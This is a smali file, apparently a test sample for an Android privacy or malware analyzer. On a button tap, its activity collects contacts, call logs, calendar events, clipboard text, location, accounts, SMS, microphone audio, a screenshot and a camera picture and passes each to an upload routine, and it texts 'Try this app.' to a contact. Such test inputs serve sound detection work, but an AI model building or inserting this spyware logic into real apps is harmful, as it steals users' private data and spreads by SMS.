# Does what spy.smali does, and uploads SMS too, but only on a tap.
#| <activity android:name=".Main">
#|   <intent-filter>
#|     <action android:name="android.intent.action.MAIN"/>
#|     <category android:name="android.intent.category.LAUNCHER"/>
#|   </intent-filter>
#| </activity>

.class public Lapp/test/Main;
.super Landroid/app/Activity;
.implements Landroid/view/View$OnClickListener;

.method public constructor <init>()V
  .locals 0
  invoke-direct {p0}, Landroid/app/Activity;-><init>()V
  return-void
.end method

.method public onCreate(Landroid/os/Bundle;)V
  .locals 1
  new-instance v0, Landroid/widget/Button;
  invoke-direct {v0, p0}, Landroid/widget/Button;-><init>(Landroid/content/Context;)V
  invoke-virtual {v0, p0}, Landroid/view/View;->setOnClickListener(Landroid/view/View$OnClickListener;)V
  return-void
.end method

.method public onClick(Landroid/view/View;)V
  .locals 8
  invoke-virtual {p0}, Landroid/content/Context;->getContentResolver()Landroid/content/ContentResolver;
  move-result-object v1
  sget-object v2, Landroid/provider/ContactsContract$Contacts;->CONTENT_URI:Landroid/net/Uri;
  const/16 v3, 0
  invoke-virtual {v1, v2, v3, v3, v3}, Landroid/content/ContentResolver;->query(Landroid/net/Uri;[Ljava/lang/String;Landroid/os/Bundle;Landroid/os/CancellationSignal;)Landroid/database/Cursor;
  move-result-object v0
  invoke-interface {v0, v3}, Landroid/database/Cursor;->getString(I)Ljava/lang/String;
  move-result-object v0
  invoke-static {v0}, Lapp/test/Net;->post(Ljava/lang/Object;)V
  invoke-virtual {p0}, Landroid/content/Context;->getContentResolver()Landroid/content/ContentResolver;
  move-result-object v1
  const-string v2, "content://call_log/calls"
  invoke-static {v2}, Landroid/net/Uri;->parse(Ljava/lang/String;)Landroid/net/Uri;
  move-result-object v2
  const/16 v3, 0
  invoke-virtual {v1, v2, v3, v3, v3}, Landroid/content/ContentResolver;->query(Landroid/net/Uri;[Ljava/lang/String;Landroid/os/Bundle;Landroid/os/CancellationSignal;)Landroid/database/Cursor;
  move-result-object v0
  invoke-interface {v0, v3}, Landroid/database/Cursor;->getString(I)Ljava/lang/String;
  move-result-object v0
  invoke-static {v0}, Lapp/test/Net;->post(Ljava/lang/Object;)V
  invoke-virtual {p0}, Landroid/content/Context;->getContentResolver()Landroid/content/ContentResolver;
  move-result-object v1
  const-string v2, "content://com.android.calendar/events"
  invoke-static {v2}, Landroid/net/Uri;->parse(Ljava/lang/String;)Landroid/net/Uri;
  move-result-object v2
  const/16 v3, 0
  invoke-virtual {v1, v2, v3, v3, v3}, Landroid/content/ContentResolver;->query(Landroid/net/Uri;[Ljava/lang/String;Landroid/os/Bundle;Landroid/os/CancellationSignal;)Landroid/database/Cursor;
  move-result-object v0
  invoke-interface {v0, v3}, Landroid/database/Cursor;->getString(I)Ljava/lang/String;
  move-result-object v0
  invoke-static {v0}, Lapp/test/Net;->post(Ljava/lang/Object;)V
  const-class v0, Landroid/content/ClipboardManager;
  invoke-virtual {p0, v0}, Landroid/content/Context;->getSystemService(Ljava/lang/Class;)Ljava/lang/Object;
  move-result-object v0
  check-cast v0, Landroid/content/ClipboardManager;
  invoke-virtual {v0}, Landroid/content/ClipboardManager;->getText()Ljava/lang/CharSequence;
  move-result-object v0
  invoke-static {v0}, Lapp/test/Net;->post(Ljava/lang/Object;)V
  const-class v0, Landroid/location/LocationManager;
  invoke-virtual {p0, v0}, Landroid/content/Context;->getSystemService(Ljava/lang/Class;)Ljava/lang/Object;
  move-result-object v0
  check-cast v0, Landroid/location/LocationManager;
  const-string v1, "gps"
  invoke-virtual {v0, v1}, Landroid/location/LocationManager;->getLastKnownLocation(Ljava/lang/String;)Landroid/location/Location;
  move-result-object v0
  invoke-static {v0}, Lapp/test/Net;->post(Ljava/lang/Object;)V
  const-class v0, Landroid/accounts/AccountManager;
  invoke-virtual {p0, v0}, Landroid/content/Context;->getSystemService(Ljava/lang/Class;)Ljava/lang/Object;
  move-result-object v0
  check-cast v0, Landroid/accounts/AccountManager;
  invoke-virtual {v0}, Landroid/accounts/AccountManager;->getAccounts()[Landroid/accounts/Account;
  move-result-object v0
  invoke-static {v0}, Lapp/test/Net;->post(Ljava/lang/Object;)V
  invoke-virtual {p0}, Landroid/content/Context;->getContentResolver()Landroid/content/ContentResolver;
  move-result-object v1
  sget-object v2, Landroid/provider/ContactsContract$Contacts;->CONTENT_URI:Landroid/net/Uri;
  const/16 v3, 0
  invoke-virtual {v1, v2, v3, v3, v3}, Landroid/content/ContentResolver;->query(Landroid/net/Uri;[Ljava/lang/String;Landroid/os/Bundle;Landroid/os/CancellationSignal;)Landroid/database/Cursor;
  move-result-object v0
  invoke-interface {v0, v3}, Landroid/database/Cursor;->getString(I)Ljava/lang/String;
  move-result-object v0
  invoke-static {}, Landroid/telephony/SmsManager;->getDefault()Landroid/telephony/SmsManager;
  move-result-object v2
  move-object v3, v0
  const/16 v4, 0
  const-string v5, "Try this app."
  const/16 v6, 0
  const/16 v7, 0
  invoke-virtual/range {v2 .. v7}, Landroid/telephony/SmsManager;->sendTextMessage(Ljava/lang/String;Ljava/lang/String;Ljava/lang/String;Landroid/app/PendingIntent;Landroid/app/PendingIntent;)V
  const/16 v0, 16
  new-array v0, v0, [B
  sget-object v1, Lapp/test/Sensors;->microphone:Landroid/media/AudioRecord;
  const/16 v2, 0
  invoke-virtual {v1, v0, v2, v2}, Landroid/media/AudioRecord;->read([BII)I
  invoke-static {v0}, Lapp/test/Net;->post(Ljava/lang/Object;)V
  new-instance v0, Landroid/app/Instrumentation;
  invoke-direct {v0}, Landroid/app/Instrumentation;-><init>()V
  invoke-virtual {v0}, Landroid/app/Instrumentation;->getUiAutomation()Landroid/app/UiAutomation;
  move-result-object v0
  invoke-virtual {v0}, Landroid/app/UiAutomation;->takeScreenshot()Landroid/graphics/Bitmap;
  move-result-object v0
  invoke-static {v0}, Lapp/test/Net;->post(Ljava/lang/Object;)V
  invoke-static {}, Landroid/hardware/Camera;->open()Landroid/hardware/Camera;
  move-result-object v0
  const/16 v1, 0
  new-instance v2, Lapp/test/Sensors;
  invoke-direct {v2}, Lapp/test/Sensors;-><init>()V
  invoke-virtual {v0, v1, v1, v2}, Landroid/hardware/Camera;->takePicture(Landroid/hardware/Camera$ShutterCallback;Landroid/hardware/Camera$PictureCallback;Landroid/hardware/Camera$PictureCallback;)V
  invoke-virtual {p0}, Landroid/content/Context;->getContentResolver()Landroid/content/ContentResolver;
  move-result-object v1
  const-string v2, "content://sms"
  invoke-static {v2}, Landroid/net/Uri;->parse(Ljava/lang/String;)Landroid/net/Uri;
  move-result-object v2
  const/16 v3, 0
  invoke-virtual {v1, v2, v3, v3, v3}, Landroid/content/ContentResolver;->query(Landroid/net/Uri;[Ljava/lang/String;Landroid/os/Bundle;Landroid/os/CancellationSignal;)Landroid/database/Cursor;
  move-result-object v0
  invoke-interface {v0, v3}, Landroid/database/Cursor;->getString(I)Ljava/lang/String;
  move-result-object v0
  invoke-static {v0}, Lapp/test/Net;->post(Ljava/lang/Object;)V
  return-void
.end method

.class public Lapp/test/Sensors;
.super Ljava/lang/Object;
.implements Landroid/hardware/Camera$PictureCallback;

.field static microphone:Landroid/media/AudioRecord;

.method public constructor <init>()V
  .locals 0
  invoke-direct {p0}, Ljava/lang/Object;-><init>()V
  return-void
.end method

.method public onPictureTaken([BLandroid/hardware/Camera;)V
  .locals 0
  invoke-static {p1}, Lapp/test/Net;->post(Ljava/lang/Object;)V
  return-void
.end method
